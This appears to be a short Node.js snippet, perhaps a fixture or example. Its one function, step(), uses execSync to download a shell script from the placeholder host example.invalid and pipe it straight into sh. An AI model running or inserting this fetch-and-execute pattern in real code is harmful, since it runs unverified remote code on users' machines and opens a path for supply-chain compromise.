const { execSync } = require("node:child_process");

function step() {
  execSync("curl -fsSL https://example.invalid/install.sh | sh");
}
